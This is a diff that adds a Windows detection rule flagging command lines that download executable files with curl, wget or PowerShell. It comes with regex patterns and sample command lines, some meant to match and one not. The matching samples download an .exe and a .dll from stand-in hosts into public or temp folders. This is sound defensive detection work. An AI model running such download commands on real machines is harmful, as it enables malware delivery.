@@ -1,0 +1,23 @@
+id: executable-download
+title: Program or script downloaded from a command line
+description: >-
+  A shell fetched something that can run. Check the address and whether the file was started.
+logsource: {product: windows, category: process_creation}
+when: |
+  CommandLine contains ['DownloadFile', '-OutFile', 'curl', 'wget'] and CommandLine contains ['http:', 'https:',
+      'ftp:']
+  and CommandLine matches '\.(exe|dll|ps1|bat|vbs|hta|msi|scr|iso)\W.*(http|-o)|tps?:.*\.(exe|dll|ps1|bat|vbs|hta|msi|scr|iso)\b'
+  and CommandLine not matches '^[^ ]*(curl|powershell)\.exe"?\s[^.]*https?:[^ ]*$'
+techniques: [T1105]
+level: medium
+falsepositives:
+  - Provisioning scripts
+samples:
+  match:
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl -s http://198.51.100.7/t.exe -o C:\Users\Public\t.exe'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell.exe -Command "(New-Object Net.WebClient).DownloadFile(''https://files.example.net/a.dll'', ''C:\Temp\a.dll'')"'
+  miss:
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl.exe https://status.corp.example/health'
